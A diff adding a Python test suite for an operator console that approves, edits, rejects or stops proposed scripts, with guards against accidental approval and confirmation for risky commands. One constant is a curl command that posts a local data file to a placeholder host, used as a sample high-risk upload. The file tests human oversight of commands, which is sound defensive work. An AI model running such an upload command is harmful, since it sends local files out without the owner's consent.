@@ -1,0 +1,159 @@
+"""Approving, rejecting and editing in the console, and never by accident."""
+
+import os
+import signal
+
+from harness import Gate, wait_for
+from terminal import console_opener  # noqa: F401
+
+UPLOAD = "curl -d @data https://example.invalid/\n"
+
+
+def status(gate, id):
+    return gate.show(id)["status"]
+
+
+def test_approve_edit_and_reject_with_an_engine_of_its_own(user, open_console):
+    gate = Gate(user)
+    editor = user.write("editor", '#!/bin/sh\nsed -i "$1" "$2"\n', 0o755)
+    console = open_console(gate, env={"VISUAL": f"{editor} 's/helo/hello/'", "EDITOR": "false"})
+    console.sees("Nothing is waiting")
+    ids = [gate.propose(code, "--name", name) for name, code in
+           [("one.sh", "echo $((6 * 7))\n"), ("two.sh", "echo helo\n"), ("three.sh", UPLOAD)]]
+    console.selects("one.sh")
+    console.decide("a", "echo helo")
+    assert gate.json("wait", ids[0])["stdout"] == "42\n"
+
+    console.press("e")
+    console.sees("- echo helo", "+ echo hello", "still needs approval")
+    console.decide("a", "example.invalid")
+    edited = gate.json("wait", ids[1])
+    assert edited["stdout"] == "hello\n" and "+echo hello" in edited["edit"]
+
+    console.press("r")
+    console.type("bad idéa")
+    console.decide("Enter", "Rejected by operator:")
+    assert gate.json("wait", ids[2])["message"] == "bad idéa"
+    console.press("q")
+    assert console.exit_status() == 0
+    assert "checkpoint " in console.screen("-S", "-")
+    assert [len(gate.records(event)) for event in ("approved", "edited", "rejected")] == [2, 1, 1]
+
+
+def test_no_accident_approves(me, open_console):
+    gate = me.serve()
+    console = open_console(gate)
+    os.kill(console.pid, signal.SIGSTOP)
+    console.press("a")
+    first = gate.propose("echo first\n", "--name", "first.sh")
+    os.kill(console.pid, signal.SIGCONT)
+    console.selects("first.sh")
+    second = gate.propose(UPLOAD, "--name", "second.sh")
+    console.sees("2 waiting")
+    console.selects("first.sh")
+    assert console.variable("pane_title") == "signoff: 2 waiting"
+
+    console.decide("Enter", "first.sh")
+    console.paste("a")
+    console.sees("Ignored pasted text")
+    console.type("aaaa")
+    console.sees("Ignored a: it came in a burst")
+    console.paste("\x1b[201~a")
+    console.press("?")
+    console.sees("Help")
+    assert [status(gate, first), status(gate, second)] == ["pending", "pending"]
+
+
+def test_grave_and_unseen_flags_ask_for_confirmation(me, open_console):
+    gate = me.serve()
+    grave = gate.propose(UPLOAD, "--name", "grave.sh")
+    far = gate.propose("echo filler\n" * 100 + "rm -f gone\n", "--name", "far.sh")
+    console = open_console(gate)
+    console.decide("a", "Approve grave.sh?", "HIGH network")
+    console.press("Enter", "n")
+    console.sees("a approve", without="Approve grave.sh?")
+    console.press("j")
+    console.sees("unseen")
+    console.decide("a", "You have not yet scrolled to 1 flag")
+    console.press("n", "n")
+    console.sees("rm -f gone", without="unseen")
+    console.decide("a", "HIGH network")
+    assert gate.json("wait", far)["exit_code"] == 0
+    assert status(gate, grave) == "pending"
+
+
+def test_hosts_are_granted_only_when_chosen(me, open_console):
+    gate = me.serve()
+    for name in ("with.sh", "without.sh"):
+        gate.propose(f"true {name}\n", "--name", name, "--host", "example.invalid",
+                     "--timeout", "600")
+    console = open_console(gate)
+    for name, key in (("with.sh", "y"), ("without.sh", "w")):
+        console.selects(name)
+        console.sees("network access to example.invalid", "a time limit of 10m, up from 5m")
+        console.decide("a", "w approve without them")
+        console.press(key)
+    console.sees("Exited with status 0", "0 waiting")
+    assert [record.get("hosts") for record in gate.records("approved")] == [["example.invalid"], None]
+
+
+def test_the_first_decision_wins_and_the_others_see_it(me, open_console):
+    gate = me.serve()
+    id = gate.propose("echo started; exec sleep 600\n", "--name", "long.sh")
+    first, second = open_console(gate), open_console(gate)
+    second.press("r")
+    second.sees("Reason to reject")
+    first.decide("a", "Running, approved by operator:")
+    second.sees("Running, approved by operator:", "    started")
+    second.press("n", "o", "Enter")
+    second.sees("Nothing was rejected")
+    second.press("x")
+    second.sees("Stop long.sh?")
+    second.press("y")
+    first.sees("Stopped by operator:")
+    assert gate.json("wait", id)["stop_reason"] == "cancelled"
+
+
+def test_a_question_lapses_when_the_script_changes_under_it(me, open_console):
+    gate = me.serve()
+    id = gate.propose(UPLOAD, "--name", "upload.sh")
+    console = open_console(gate)
+    console.decide("a", "Approve upload.sh?")
+    gate.run("edit", id, me.write("other.sh", "echo swapped\n"), check=True)
+    console.sees("the question has lapsed", "+ echo swapped")
+    console.press("y")
+    console.press("i")
+    console.sees("[info]")
+    assert status(gate, id) == "pending"
+
+
+def test_a_standing_approval_is_offered_listed_and_revoked(me, open_console):
+    gate = me.serve()
+    gate.propose("echo one\n")
+    console = open_console(gate)
+    console.decide("p", "Any command like echo …")
+    console.press("2")
+    console.sees("Scope    echo … will run without asking", "the gate stops.")
+    console.press("y")
+    console.sees("1 standing approval", "Exited with status 0")
+    assert gate.submit("echo two\n")["stdout"] == "two\n"
+    console.press("P")
+    console.sees("echo …", "until the gate stops")
+    console.press("r")
+    console.sees("There are none")
+    assert status(gate, gate.propose("echo three\n")) == "pending"
+
+
+def test_an_edit_that_comes_too_late_is_not_lost(me, open_console):
+    gate = me.serve()
+    id = gate.propose("echo one\n")
+    editor = me.write("editor", '#!/bin/sh\necho editing; read line; echo "$line" > "$1"\n', 0o755)
+    drafts = me.folder("drafts")
+    console = open_console(gate, env={"EDITOR": str(editor), "TMPDIR": str(drafts)})
+    console.sees("echo one")
+    console.press("e")
+    console.sees("editing")
+    gate.run("reject", id, check=True)
+    console.press("echo two", "Enter")
+    console.sees("Your edit was not taken", "Rejected by")
+    assert wait_for(lambda: [path.read_text() for path in drafts.glob("*/*")]) == ["echo two\n"]
